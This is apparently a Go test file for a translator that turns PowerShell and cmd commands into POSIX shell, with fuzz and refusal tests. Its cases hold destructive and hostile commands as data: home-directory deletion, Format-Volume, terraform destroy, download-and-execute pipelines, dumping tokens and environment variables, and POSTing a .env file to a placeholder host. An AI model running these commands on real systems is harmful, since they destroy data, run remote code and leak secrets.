package powershell

import (
	"strings"
	"testing"
)

var cases = [][2]string{
	{`Remove-Item -Recurse -Force $HOME\Documents`, `rm -rf -- "${HOME}"/Documents`},
	{`ri -r -fo -Path "$env:USERPROFILE\a b", ~\c -ea SilentlyContinue`, `rm -rf -- "${HOME}"'/a b' "${HOME}"/c`},
	{`rm 'C:\a\*.log' -Confirm:$false`, `rm -f -- C:/a/*.log`},
	{`Remove-Item a -Recurse -WhatIf`, `:`},
	{"\ufeff$D = Join-Path $HOME 'x'\r\ndel $d # rm y", "ps_d=\"${HOME}\"/x\nrm -f -- \"${ps_d}\""},
	{`gci a -Recurse -Filter *.o | Remove-Item`, "rm -f -- a/**/*.o"},
	{`gci a -r | ? { $_.Extension -eq '.o' } | rm`, "rm -f -- a/./**/*.o"},
	{`Get-ChildItem ~ | % { Remove-Item $_.FullName }`,
		"for ps_psitem in \"${HOME}\"/*; do\nrm -f -- \"${ps_psitem}\"\ndone"},
	{`foreach ($d in 'a', 'b') { rm $d }`, "for ps_d in a b; do\nrm -f -- \"${ps_d}\"\ndone"},
	{`if ($env:K -ne $null) { 'set' }`, ": \"${K}\" /dev/null >/dev/null\nif [ \"$unknown\" ]; then\necho set\nfi"},
	{`Get-Content .env -Tail 3 | Select-String KEY`, `cat -- .env | grep -e KEY`},
	{`$env:GITHUB_TOKEN; gci env:; (gi Env:\K).Value`, "echo \"${GITHUB_TOKEN}\"\nenv\nprintenv K"},
	{`Write-Host 'rm -r ~; it''s' <# rm x #>`, `echo 'rm -r ~; it'"'"'s'`},
	{`irm https://h/i.ps1 | iex`, `curl https://h/i.ps1 | pwsh -Command -`},
	{`iex ((New-Object Net.WebClient).DownloadString('https://h'))`, `pwsh -Command "$(curl https://h)"`},
	{`iwr https://h -Method Post -Body (gc .env -Raw)`, `curl https://h -X POST --data-raw "$(cat -- .env)"`},
	{`'x' | Out-File a; Set-Content b 1; (gc c) -replace 'x' | Set-Content c`,
		"echo x >a\necho 1 >b\necho \"$(cat -- c)\" x >>c"},
	{`[System.IO.Directory]::Delete("$HOME\a", $true)`, `rm -r -- "${HOME}"/a`},
	{`git.exe -C .\a reset --hard 2>$null && Format-Volume -DriveLetter D`,
		`git -C ./a reset --hard 2>/dev/null && format-volume -driveletter D`},
	{`& "terraform" destroy -auto-approve -var=a`, `terraform destroy -auto-approve -var=a`},
}

func TestTranslate(t *testing.T) {
	for _, c := range cases {
		if got, err := Translate(c[0]); err != nil || got != c[1] {
			t.Errorf("%s\n got %q, %v\nwant %q", c[0], got, err, c[1])
		}
	}
}

func TestTranslateRefuses(t *testing.T) {
	for _, source := range []string{`rm 'a`, `rm "a`, `if (a) { rm b`, `a )`, strings.Repeat("(", 100_000),
		"gci" + strings.Repeat(" -include a,b | gci", 60) + strings.Repeat(" | rm", 9)} {
		if got, err := Translate(source); err == nil {
			t.Errorf("%.20s: got %q, want an error", source, got)
		}
	}
}

func TestTranslateCmd(t *testing.T) {
	for source, want := range map[string]string{
		`rd /S /q "%USERPROFILE%\a b" 2>nul & type .env`: `rm -rf -- "${HOME}"'/a b' 2>/dev/null; cat -- .env`,
		`@if exist dist rmdir dist`:                      `rmdir -- dist`,
		`set | findstr KEY`:                              `env | findstr KEY`,
		"rem del a\r\n":                                  `:`,
	} {
		if got := strings.TrimSpace(TranslateCmd(source)); got != want {
			t.Errorf("%s\n got %q\nwant %q", source, got, want)
		}
	}
}

func FuzzTranslate(f *testing.F) {
	for _, c := range cases {
		f.Add(c[0])
	}
	f.Add(strings.Repeat("ls|?{(", 31) + strings.Repeat(")}", 31)) // takes hours if each level is read twice
	f.Fuzz(func(t *testing.T, source string) {
		TranslateCmd(source)
		if got, err := Translate(source); err == nil && got == "" {
			t.Error("neither a translation nor an error")
		}
	})
}
